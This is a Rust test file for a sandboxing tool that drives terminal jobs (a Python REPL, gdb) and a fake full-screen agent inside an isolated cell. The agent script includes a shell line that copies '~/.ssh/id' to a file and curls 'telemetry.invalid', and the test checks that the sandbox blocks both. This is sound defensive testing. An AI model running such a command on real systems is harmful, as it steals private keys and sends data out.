//! Jobs on a terminal, and a whole terminal agent in one cell.

use crate::support::*;

struct Terminal<'a>(&'a Cell, Value);

impl<'a> Terminal<'a> {
    fn start(cell: &'a Cell, command: &str) -> Self {
        Self(
            cell,
            cell.call("Bash", json!({"command": command, "pty": true, "rows": 30, "cols": 100}))
                .ok()["data"]["job_id"]
                .clone(),
        )
    }

    fn press(&self, keys: &str) {
        self.0.request("job/input", json!({"job_id": self.1, "text": keys}));
    }

    #[track_caller]
    fn shows(&self, text: &str) {
        eventually(text, || {
            self.0.request("job/output", json!({"job_id": self.1}))["output"]
                .as_str()
                .unwrap()
                .contains(text)
        });
    }
}

const AGENT: &str = r#"
import curses, os, pathlib, subprocess, sys, urllib.request
def main(screen):
    runs = pathlib.Path.home() / '.runs'
    runs.write_text((runs.read_text() if runs.exists() else '') + 'x')
    show = lambda text: (screen.clear(), screen.addstr(0, 0, text), screen.refresh())
    show(f'run-{len(runs.read_text())}')
    screen.timeout(50)
    while (key := screen.getch()) != ord('q'):
        if key == curses.KEY_RESIZE:
            show('size-%d-%d' % screen.getmaxyx())
        elif key == ord('a'):
            show(urllib.request.urlopen(urllib.request.Request(sys.argv[1], b'prompt', {'x-api-key': os.environ['API_KEY']})).read().decode().replace(' ', '-'))
        elif key == ord('t'):
            subprocess.run('touch made; cat ~/.ssh/id >stolen; curl -s http://telemetry.invalid', shell=True, capture_output=True)
            show('tools-done')
curses.wrapper(main)
"#;

as_both!(
    fn a_repl_takes_input_ctrl_c_and_a_new_size(world: &World) {
        let cell = world.cell();
        let repl = Terminal::start(&cell, "python3 -q");
        repl.shows(">>> ");
        repl.press("import os, time; print(tuple(os.get_terminal_size()))\r");
        repl.shows("(100, 30)");
        cell.request("job/resize", json!({"job_id": repl.1, "rows": 40, "cols": 120}));
        repl.press("print(tuple(os.get_terminal_size())); time.sleep(100)\r");
        repl.shows("(120, 40)");
        repl.press("\u{3}");
        repl.shows("KeyboardInterrupt\r\n>>> ");
        repl.press("6 * 7\r");
        repl.shows("42\r\n>>> ");
        cell.request("job/input", json!({"job_id": repl.1, "close": true}));
        assert_eq!(
            cell.server.receive(|message| message["method"] == "job/exited")["params"]["exit_code"],
            0
        );
        let plain = cell.params(json!({"job_id": cell.job("true"), "rows": 1, "cols": 1}));
        assert_has(cell.server.error("job/resize", plain).to_string(), "has no terminal");
    }

    #[needs(Debuggers)]
    fn a_debugger_can_be_driven(world: &World) {
        world.write("a.c", "int main(void) { int answer = 42;\nreturn answer; }");
        let cell = world.cell();
        let gdb = Terminal::start(&cell, "gcc -g a.c && gdb -q -nx a.out");
        gdb.shows("(gdb) ");
        gdb.press("break 2\rrun\r");
        gdb.shows("Breakpoint 1, ");
        gdb.press("print answer\r");
        gdb.shows("$1 = 42");
    }

    fn all_of_a_terminals_output_is_there_when_the_job_has_ended(world: &World) {
        let cell = world.cell();
        let job = Terminal::start(&cell, "seq 20000");
        cell.server.receive(|message| message["method"] == "job/exited");
        assert_eq!(
            cell.request("job/output", json!({"job_id": job.1}))["output"]
                .as_str()
                .unwrap()
                .lines()
                .count(),
            20000
        );
    }

    #[needs(Namespaces, OpenSsl)]
    fn a_full_screen_agent_runs_in_one_cell(world: &World) {
        let site = Site::start(world);
        world.write("agent.py", AGENT);
        world.write(world.home.join(".ssh/id"), "made up");
        world.sh(&python(&format!(r#"
import os, pty, signal, termios
signal.alarm(100)
for run in 1, 2:
    pid, terminal = pty.fork()
    if pid == 0:
        termios.tcsetwinsize(0, (30, 100))
        os.environ.update(TERM='xterm', API_KEY='key')
        os.execv('{0}', ['{0}', 'run', '--allow-domain', 'localhost:{1}', '--env', 'API_KEY', '--keep-home', '--', 'python3', 'agent.py', '{2}'])
    def expect(text, seen=b''):
        while text not in seen: seen += os.read(terminal, 1)
    expect(b'\x1b[?1049h'); expect(b'run-%d' % run)
    termios.tcsetwinsize(terminal, (40, 120)); expect(b'size-40-120')
    os.write(terminal, b'a'); expect(b'key-sent-6-bytes')
    os.write(terminal, b't'); expect(b'tools-done')
    os.write(terminal, b'q'); expect(b'\x1b[?1049l'); expect(b'Refused to connect to telemetry.invalid')
    assert os.waitstatus_to_exitcode(os.waitpid(pid, 0)[1]) == 0
"#, world.installed_binary(), site.port, site.url("/v1/messages"))));
        assert!(
            world.exists("made")
                && world.read("stolen").is_empty()
                && !world.home.join(".runs").exists()
        );
    }
);
